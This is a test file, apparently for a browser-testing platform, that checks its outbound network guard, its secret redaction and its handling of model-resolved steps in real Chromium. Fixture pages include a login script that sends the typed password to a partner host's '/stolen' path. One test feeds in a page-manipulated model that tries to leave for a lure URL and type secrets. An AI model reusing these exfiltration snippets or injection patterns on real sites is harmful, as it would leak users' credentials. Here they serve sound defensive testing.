// Browser and mobile cases in real Chromium, against sites that this file serves.
import { execFileSync } from "node:child_process";
import { sql } from "drizzle-orm";
import { chromium } from "playwright-core";
import { afterAll, beforeAll, describe, expect, test, vi } from "vitest";
import { NO_DIRECT_UDP } from "@/lib/effects/browser/launch";
import { deleteExpired } from "@/lib/jobs/retention";
import { executablePath, noBrowser } from "../support/browser";
import { startGreenroom, withDatabase } from "../support/greenroom";
import { startModelProvider, USAGE } from "../support/model-provider";
import { execute, planOf, runCases, suiteOf } from "./plans";
import { briefly, click, fill, open, ordering, plain, sees, SHOP, startSite, startUdpListener } from "./site";

const PASSWORD = "sample pass&word-0123";
const PNG = "89504e47";

let greenroom, site, partner, forbidden, udp, provider, team, builder, settings;

/** An MCP client is slow to open, so only one is. */
const overRest = (client) => ({ ...client, mcp: client.rest });
const download = (client, url) => fetch(url, { headers: { authorization: `Bearer ${client.token}` } });
const bytesAt = async (client, url) => Buffer.from(await (await download(client, url)).arrayBuffer());
const redirectTo = (location) => (_url, response) => void response.writeHead(302, { location }).end();

/** Asks for an address in each way that a page can, and then shows "Tried". */
const reaching = (host) => `<img src="http://${host}/img"><iframe src="http://${host}/frame"></iframe>
  <link rel="preconnect" href="http://${host}"><iframe src="${import.meta.url}"></iframe>
  <script type="module">
    const worker = new Worker(URL.createObjectURL(new Blob(['fetch("http://${host}/worker").catch(() => {}).then(() => postMessage(1))'])));
    const socket = new WebSocket("ws://${host}/socket");
    const peer = new RTCPeerConnection({ iceServers: [{ urls: "stun:${udp.host}" }, { urls: "turn:${host}?transport=tcp", username: "a", credential: "b" }] });
    peer.createDataChannel("sample");
    await Promise.allSettled([
      fetch("http://${host}/fetch"), fetch("https://${host}/tls"), fetch("/away"), fetch("http://localhost:${host.split(":")[1]}/name"),
      new WebTransport("https://${udp.host}/").ready,
      navigator.serviceWorker.register("/service.js").then(() => navigator.serviceWorker.ready),
      new Promise((done) => (worker.onmessage = done)),
      new Promise((done) => (socket.onclose = done)),
      new Promise((done) => { peer.onicecandidate = done; setTimeout(done, 500); peer.setLocalDescription(); }),
    ]);
    document.body.append("Tried");
  </script>`;

async function expectGuarded(client) {
  const [loaded, direct, redirected, clicked] = await runCases(
    client,
    [
      [open("/reach"), sees("Tried")],
      [open(forbidden.url)],
      [open("/away")],
      [open("/link"), click("link", "Away"), { action: "expect", target: { text: "Error" }, that: "hidden" }],
    ],
    settings,
  );
  expect(loaded).toMatchObject({ status: "passed" });
  const refusal = `${forbidden.host} is not a public address`;
  for (const result of [direct, redirected, clicked])
    expect(result).toMatchObject({ cause: "HOST_NOT_ALLOWED", message: expect.stringContaining(refusal) });
  expect([forbidden.connections, udp.packets]).toEqual([0, 0]);

  const { items } = await client.rest("get_network_logs", { resultId: loaded.id, errorsOnly: true });
  const refused = items.filter(({ failure }) => failure?.includes("is not a public address"));
  expect(refused.map(({ url }) => new URL(url).pathname)).toEqual(
    expect.arrayContaining(["/img", "/frame", "/worker", "/socket", "/fetch", "/tls", "/redirected", "/name"]),
  );
}

describe.skipIf(noBrowser)("browser cases", () => {
  beforeAll(async () => {
    [partner, forbidden, udp, provider] = await Promise.all([
      startSite(),
      startSite(),
      startUdpListener(),
      startModelProvider(),
    ]);
    site = await startSite({
      ...SHOP,
      "/reach": reaching(forbidden.host),
      "/away": redirectTo(`${forbidden.url}/redirected`),
      "/link": `<a href="${forbidden.url}">Away</a>`,
      "/service.js": (_url, response) =>
        void response
          .writeHead(200, { "content-type": "text/javascript" })
          .end(`oninstall = (event) => event.waitUntil(fetch("${forbidden.url}/service").catch(() => {}))`),
    });
    greenroom = await startGreenroom({ allowHosts: [site.host, partner.host, provider.host] });
    team = greenroom.workspace();
    await team.admin.rest("update_safeguards", { billableRuns: true, requestsPerMinute: 1_000_000 });
    await team.admin.rest("set_secret", { name: "PASSWORD", value: PASSWORD, hosts: [site.host] });
    builder = await team.connect("build", { allowSecrets: true });
    settings = { baseUrl: site.url, parallel_nodes: 2 };
  });
  afterAll(async () => {
    await greenroom.stop("SIGTERM");
    for (const server of [site, partner, forbidden, udp, provider]) server.close();
  });

  test("the targets are what really starts, and phones are called emulated", async () => {
    const browsers = await builder.mcp("get_available_devices");
    expect(browsers.devices).toContainEqual(expect.objectContaining({ device_key: "chromium", emulated: false }));
    expect(browsers.devices.length + browsers.unavailable.length).toBe(5);
    const { devices } = await builder.mcp("get_available_devices", { device_type: "device" });
    expect(devices.map(({ name }) => name)).toEqual(expect.arrayContaining(["Pixel 7", "Galaxy Tab S9"]));
    for (const { title, emulated } of devices) expect([title.endsWith("(emulated)"), emulated]).toEqual([true, true]);
    const hasWebKit = browsers.devices.some(({ device_key }) => device_key === "webkit");
    expect(devices.some(({ name }) => name === "iPhone 15")).toBe(hasWebKit);
  });

  test("a plan on a desktop and a phone has mixed outcomes, right counts and evidence of the failure", async () => {
    const help = [open("/"), briefly(click("link", "Help"), 3), { action: "expect", that: "title", is: "Help" }];
    const order = ordering("{{ @.variables.customer }}");
    const [both, desktop] = [await suiteOf(builder, [help]), await suiteOf(builder, [order])];
    const devices = [
      { browser: "Pixel 7", platform: "Devices", suite_ids: [both, await suiteOf(builder, [order], "MOBILE")] },
      { browser: "chromium", suite_ids: [desktop, both] },
    ];
    const spent = (await team.admin.rest("get_usage")).stepCredits;
    const planId = await planOf(builder, { ...settings, parallel_nodes: 1, devices, variables: { customer: "Zoë" } });
    const { status, results } = await execute(builder, planId);
    expect(status).toMatchObject({ totalCount: 4, passedCount: 3, failedCount: 1, queuedCount: 0, abortedCount: 0 });
    expect(site.requests.filter((line) => line === "GET /order?name=Zo%C3%AB&size=l")).toHaveLength(2);
    expect((await team.admin.rest("get_usage")).stepCredits).toBe(spent + 4);

    const failed = results.find(({ status }) => status === "failed");
    expect(JSON.stringify(failed)).toContain("Pixel 7 (emulated)");
    expect(failed.message).toBe("Step 2: Could not find the link “Help” within 3 s. It is on the page, but hidden.");
    expect(failed.steps.map(({ status }) => status)).toEqual(["passed", "failed", "skipped"]);
    const { lastResult } = await builder.rest("get_test_case", { caseId: failed.caseId });
    expect(lastResult).toMatchObject({ outcome: "failed", resultId: failed.id });

    const of = { resultId: failed.id };
    const { screenshots } = await builder.mcp("get_screenshots", of);
    expect(screenshots).toEqual([{ stepNumber: 2, url: expect.any(String) }]);
    const picture = await bytesAt(builder, screenshots[0].url);
    expect([picture.toString("hex", 0, 4), picture.readUInt32BE(16)]).toEqual([PNG, 412]);
    const trace = await builder.mcp("get_trace_url", of);
    expect((await bytesAt(builder, trace.url)).includes("trace.trace")).toBe(true);
    expect((await builder.mcp("get_console_logs", of)).items).toContainEqual(
      expect.objectContaining({ level: "warning", text: "Sample warning", stepNumber: 1 }),
    );
    const first = await builder.mcp("get_network_logs", { ...of, limit: 1 });
    const rest = await builder.mcp("get_network_logs", { ...of, cursor: first.nextCursor });
    expect([...first.items, ...rest.items]).toMatchObject([
      { url: `${site.url}/`, status: 200, type: "document" },
      { url: `${site.url}/stock`, status: 404 },
    ]);
    const passed = { resultId: results.find(({ status }) => status === "passed").id };
    expect(await builder.mcp("get_trace_url", passed)).toMatchObject({ url: null, reason: expect.any(String) });

    const stranger = greenroom.workspace().admin;
    for (const url of [trace.url, screenshots[0].url]) {
      expect((await fetch(url)).status).toBe(401);
      for (const asked of [url, url.split("?")[0]]) expect((await download(stranger, asked)).status).toBe(404);
    }
    await expect(stranger.rest("get_console_logs", of)).rejects.toMatchObject({ code: "NOT_FOUND" });
  });

  test("each step works, each case starts fresh, and a failure says what was seen", async () => {
    site.pages["/desk"] = `<h1 id="visits"></h1><iframe title="Card" srcdoc="<label>Number <input></label>"></iframe>
      <a href="/help" target="_blank">Manual</a><ul><li>Unpaid<li>Unpaid</ul>
      <button onclick="confirm('Sure?') && this.remove()">Delete</button>
      <script>visits.textContent = "Visit " + (localStorage.visits = +(localStorage.visits ?? 0) + 1) + document.cookie; document.cookie = "a=b"</script>`;
    const expecting = (target, that, is?, more?) => ({ action: "expect", target, that, is, ...more });
    const number = { label: "Number", frame: "Card" };
    const desk = [
      open("/desk"),
      sees("Visit 1"),
      { action: "fill", target: number, value: "{{ 6 * 7 }}" },
      { action: "press", target: number, key: "Backspace" },
      expecting(number, "value", "4"),
      expecting({ role: "listitem" }, "count", 2),
      expecting({ role: "listitem", nth: 2 }, "text", "PAID", { partial: true }),
      click("button", "Delete"),
      expecting({ role: "button" }, "hidden"),
      click("link", "Manual"),
      { action: "wait", target: { role: "heading", name: "Help" } },
      expecting(undefined, "url", "/help"),
    ];
    const gift = [open("/"), click("checkbox", "Gift"), expecting({ label: "Gift" }, "checked")];
    const [first, second, always, ...failures] = await runCases(
      builder,
      [
        desk,
        desk.slice(0, 2),
        { steps: gift, evidence: "always" },
        [open("/desk"), briefly(expecting({ role: "listitem", nth: 1 }, "text", "paid"))],
        [open("/desk"), click("listitem")],
        [open("/"), briefly(click("button", "Reserve"), 2)],
        [open("/"), fill("Name", "{{ @.variables.nobody }}")],
        [open(import.meta.url)],
      ],
      settings,
    );
    expect([first, second, always]).toMatchObject(Array(3).fill({ status: "passed" }));
    expect((await builder.rest("get_screenshots", { resultId: always.id })).screenshots).toHaveLength(3);
    expect((await builder.rest("get_trace_url", { resultId: always.id })).url).toContain("trace.zip");
    expect(failures.map(({ steps }) => steps.at(-1).message)).toEqual([
      "Expected the text of the listitem (number 1) to be “paid”, but it was “Unpaid”.",
      "The page has 2 matches for the listitem.",
      "Could not click the button “Reserve”: it is disabled.",
      expect.stringContaining("{{ @.variables.nobody }} found nothing."),
      "The url must start with https://, http:// or /.",
    ]);
  });

  test.each([
    [[click("button", "Order")], "The first step must open a page"],
    [[open("/"), { action: "click", target: { label: "A", text: "B" } }], "steps[1].target: Give exactly one of"],
    [[open("/"), { action: "expect", target: { text: "A" }, is: "B" }], 'Set "that" too'],
    [[open("/"), { action: "press", key: "Control+v" }], "cannot paste"],
    [[open("/"), sees("{{ $secret.PASSWORD }}")], "secret"],
    [[open("/"), fill("Name", "{{ upper($secret.PASSWORD) }}")], "computes with a secret"],
  ])("a case that cannot run is not saved: %#", async (steps, said) => {
    await expect(builder.rest("create_test_case", { name: "Sample", type: "BROWSER", steps })).rejects.toMatchObject({
      code: "INVALID_INPUT",
      message: expect.stringContaining(said),
    });
  });

  // These three mostly wait, so they do it together.
  test.concurrent("nothing that a page loads reaches a private address", () => expectGuarded(builder));

  test.concurrent("a remote browser is used only where the guard holds for it too", async ({ onTestFinished }) => {
    const serve = (args, port?) =>
      chromium.launchServer({
        executablePath,
        host: "127.0.0.1",
        port,
        wsPath: "sample",
        args: [...args, "--disable-gpu"],
      });
    let remote = await serve([]);
    const address = remote.wsEndpoint();
    const env = { GREENROOM_PLAYWRIGHT_URL: address, GREENROOM_CHROMIUM_PATH: "/nowhere" };
    const other = await startGreenroom({ allowHosts: [site.host], env });
    onTestFinished(() => Promise.all([other.stop(), remote.close()]));
    const { admin } = other.workspace();
    await admin.rest("update_safeguards", { billableRuns: true, requestsPerMinute: 1_000_000 });
    expect(await admin.rest("get_available_devices")).toMatchObject({
      devices: [],
      remote: true,
      unavailable: expect.arrayContaining([
        { browser: "chromium", reason: expect.stringContaining("get round the outbound guard") },
      ]),
      hint: expect.stringContaining("apt install chromium"),
    });

    await remote.close();
    remote = await serve(NO_DIRECT_UDP, Number(new URL(address).port));
    const listed = async () => (await admin.rest("get_available_devices")).devices.map(({ device_key }) => device_key);
    await vi.waitUntil(async () => (await listed()).length > 0, { interval: 250, timeout: 30_000 });
    expect(await listed()).toEqual(["chromium"]);
    await expectGuarded(overRest(admin));
  });

  test.concurrent("a slow page gets the page timeout, on a desktop and a phone, and a frozen one fails", async () => {
    Object.assign(site.pages, {
      "/never": (_url, response) => void response.writeHead(200),
      "/frozen": `<script>onload = () => setTimeout(() => { const r = new XMLHttpRequest(); r.open("GET", "/never", false); r.send() })</script>`,
      "/lobby": '<a href="/slow">Next</a>',
      "/slow": (_url, response) => {
        setTimeout(() => response.end("<h1>Arrived</h1>"), 4000);
        response.writeHead(200, { "content-type": "text/html" });
      },
    });
    const suite = await suiteOf(builder, [[open("/lobby"), click("link", "Next"), sees("Arrived")]]);
    const devices = [
      {
        browser: "chromium",
        suite_ids: [await suiteOf(builder, [[open("/frozen"), briefly(sees("Never"), 1)]]), suite],
      },
      { browser: "Pixel 7", title: "Phone", suite_ids: [suite] },
    ];
    const { results } = await execute(builder, await planOf(builder, { ...settings, devices, element_timeout: 3 }));
    expect(results).toMatchObject([
      { status: "failed", message: expect.stringContaining("The page stopped responding.") },
      { status: "passed" },
      { status: "passed", target: { title: "Phone (emulated)" } },
    ]);
  });

  test("a secret goes only to its hosts, and is in no evidence", async () => {
    const login = (
      after = "",
    ) => `<label>Password <input></label><p style="font: 20px monospace; width: 600px"></p><button>Go</button>
      <script>
        const [field, echo] = document.querySelectorAll("input, p");
        const early = new WebSocket("ws://${partner.host}/early");
        document.querySelector("button").onclick = async () => {
          console.log({ typed: field.value }, btoa(field.value));
          echo.textContent = field.value;
          const query = "?p=" + encodeURIComponent(field.value);
          await Promise.allSettled([fetch("/session" + query), fetch("${partner.url}/stolen" + query), fetch("/forward", { method: "POST", body: field.value })]);
          ${after}
        };
      </script>`;
    site.pages["/login"] = partner.pages["/login"] = login('document.title = "Sent"');
    site.pages["/forward"] = (_url, response) =>
      void response.writeHead(307, { location: `${partner.url}/stolen` }).end();
    const cut = new Promise((resolve) =>
      partner.server.once("upgrade", (_request, socket) => socket.resume().on("end", resolve)),
    );
    const typing = (name) => [
      open("/login"),
      fill("Password", `{{ $secret.${name} }}`),
      click("button", "Go"),
      { action: "expect", that: "title", is: "Sent" },
      briefly({ action: "expect", target: { role: "paragraph" }, that: "text", is: "Welcome" }),
    ];
    await team.admin.rest("set_secret", { name: "ANOTHER", value: "another value, as long", hosts: [site.host] });
    const [typed, another, elsewhere] = await runCases(
      builder,
      [
        typing("PASSWORD"),
        typing("ANOTHER"),
        [open(`${partner.url}/login`), fill("Password", "{{ $secret.PASSWORD }}")],
      ],
      settings,
    );
    await cut;
    expect(site.requests).toContain(`GET /session?p=${encodeURIComponent(PASSWORD)}`);
    expect(partner.requests.join()).not.toContain("stolen");
    expect(typed.message).toContain("but it was “[secret:PASSWORD]”");
    expect(elsewhere).toMatchObject({
      cause: "HOST_NOT_ALLOWED",
      message: expect.stringContaining("may not be given to"),
    });

    const evidenceOf = (tool, { id }) => builder.rest(tool, { resultId: id });
    const kept = JSON.stringify([
      typed,
      await evidenceOf("get_console_logs", typed),
      await evidenceOf("get_network_logs", typed),
    ]);
    expect(kept).toContain("/session?p=[secret:PASSWORD]");
    expect(kept).toContain(`which may not be sent to ${partner.host}`);
    for (const form of ["word-0123", btoa(PASSWORD)]) expect(kept + greenroom.output()).not.toContain(form);
    expect(await evidenceOf("get_trace_url", typed)).toMatchObject({
      url: null,
      reason: expect.stringContaining("secret"),
    });
    // Two pages that differ only in their secret look the same.
    const pictureOf = async (result) =>
      bytesAt(builder, (await evidenceOf("get_screenshots", result)).screenshots[0].url);
    expect((await pictureOf(typed)).equals(await pictureOf(another))).toBe(true);

    const before = site.requests.length;
    const [refused] = await runCases(overRest(await team.connect("build")), [typing("PASSWORD")], settings);
    expect([refused.cause, site.requests.length]).toEqual(["MCP_TEST_SECRETS_REFUSED", before]);
  });

  test("a step in plain words is resolved once, guided by the notes, and again only when its element is gone", async () => {
    const answer = (step) => ({ text: JSON.stringify({ step }) });
    const page = (button, greeting) =>
      `<label>Password <input maxlength="18"></label><button onclick="this.after('${greeting}')">${button}</button>`;
    const greeted = { action: "expect", target: { text: "Welcome", partial: true } };
    const asked = await provider.addModel(team.admin, [
      answer(fill("Password", "[secret:PASSWORD]")),
      answer(click("button", "Enter")),
      answer(greeted),
      answer(click("button", "Sign in")),
    ]);
    const note = async (kind, text) => (await builder.mcp("create_test_note", { kind, name: "Sample", text })).noteId;
    const notes = {
      knowledge_id: await note("knowledge", "The door is a button."),
      persona_id: await note("persona", "A regular."),
    };
    const steps = [
      open("/door"),
      plain("Type {{ $secret.PASSWORD }}"),
      briefly(plain("Go in"), 2),
      briefly(plain("Check that we are greeted")),
    ];
    const devices = [{ browser: "chromium", suite_ids: [await suiteOf(builder, [steps])] }];
    const planId = await planOf(builder, { ...settings, ...notes, devices });
    await expect(planOf(builder, { devices, knowledge_id: notes.persona_id })).rejects.toMatchObject({
      code: "NOT_FOUND",
    });
    async function runOn(html) {
      site.pages["/door"] = html;
      const [{ status, steps }] = (await execute(builder, planId)).results;
      return [status, ...steps.slice(1).map(({ details }) => details.resolvedBy)];
    }

    expect(await runOn(page("Enter", "Welcome"))).toEqual(["passed", "model", "model", "model"]);
    const told = JSON.stringify(asked.map(({ body }) => body));
    for (const part of ["The door is a button.", "A regular.", "Type [secret:PASSWORD]", "Enter"])
      expect(told).toContain(part);
    expect(told).not.toContain(PASSWORD.slice(0, 18));
    expect(await runOn(page("Sign in", "Go away"))).toEqual(["failed", "recording", "model", "recording"]);
    expect(await runOn(page("Sign in", "Welcome"))).toEqual(["passed", "recording", "recording", "recording"]);
    expect(asked).toHaveLength(4);
    expect((await team.admin.rest("get_usage")).aiTokens).toBe(4 * (USAGE.input + USAGE.output));

    await team.admin.rest("update_test_plan", { test_plan_id: planId, schedule: { cron: "0 0 1 1 *" } });
    const { disarmed } = await builder.mcp("update_test_note", { noteId: notes.persona_id, text: "A newcomer." });
    expect(disarmed).toEqual([expect.stringContaining("is now disarmed")]);
    await expect(team.admin.rest("delete_test_note", { noteId: notes.persona_id })).rejects.toMatchObject({
      message: expect.stringContaining("uses the persona “Sample”"),
    });
  });

  test("a model that a page has talked round does one step at most, and gets no secret", async () => {
    const answers = {
      several: { step: [click("link", "Help"), click("button", "Order")] },
      elsewhere: { step: open(`${partner.url}/lured`) },
      marker: { step: fill("Name", "[secret:PASSWORD]") },
      template: { step: fill("Name", "{{ $secret.PASSWORD }}") },
    };
    const reply = ({ body }) => ({ text: JSON.stringify(answers[/The step: (\w+)/.exec(JSON.stringify(body))[1]]) });
    await provider.addModel(team.admin, [reply]);
    const cases = Object.keys(answers).map((words) => [
      open("/"),
      plain(words),
      click("button", "Order"),
      briefly(fill("Unreached", "{{ $secret.PASSWORD }}")),
    ]);
    site.requests.length = 0;
    const results = await runCases(builder, cases, settings);
    expect(results.map(({ steps }) => steps[1].message)).toEqual([
      expect.stringContaining("is not one step"),
      expect.stringContaining("is not one step"),
      "The model asked to type a secret that this step does not name.",
      undefined,
    ]);
    expect(site.requests.filter((line) => /order|help/.test(line))).toEqual([
      "GET /order?name=%7B%7B+%24secret.PASSWORD+%7D%7D&size=Small",
    ]);
    expect(partner.requests.join()).not.toContain("lured");
  });

  test("after the browser dies, its case says so and the next one passes", async () => {
    site.pages["/fatal"] = () => {
      const browser = execFileSync("pgrep", ["-P", String(greenroom.pid()), "chrom"], { encoding: "utf8" });
      // Its whole group, because the program on PATH may be a script that starts it.
      process.kill(-Number.parseInt(browser), "SIGKILL");
    };
    const results = await runCases(builder, [[open("/fatal"), sees("Never")], ordering("Sam")], {
      ...settings,
      parallel_nodes: 1,
    });
    expect(results).toMatchObject([{ message: expect.stringContaining("The browser crashed.") }, { status: "passed" }]);
  });

  test("evidence expires with the workspace's retention", async () => {
    await greenroom.stop("SIGTERM");
    await withDatabase(greenroom.database, async (db) => {
      const left = async (table) => (await db.execute(sql`select from ${sql.raw(table)}`)).length;
      const [logs, files] = [await left("evidence"), await left("evidence_files")];
      expect(files).toBeGreaterThan(0);
      for (const [days, expected] of [
        [89, [logs, files]],
        [91, [0, 0]],
      ]) {
        await db.execute(sql`update plan_executions set ended_at = now() - make_interval(days => ${days})`);
        await deleteExpired();
        expect([await left("evidence"), await left("evidence_files")]).toEqual(expected);
      }
    });
  });
});
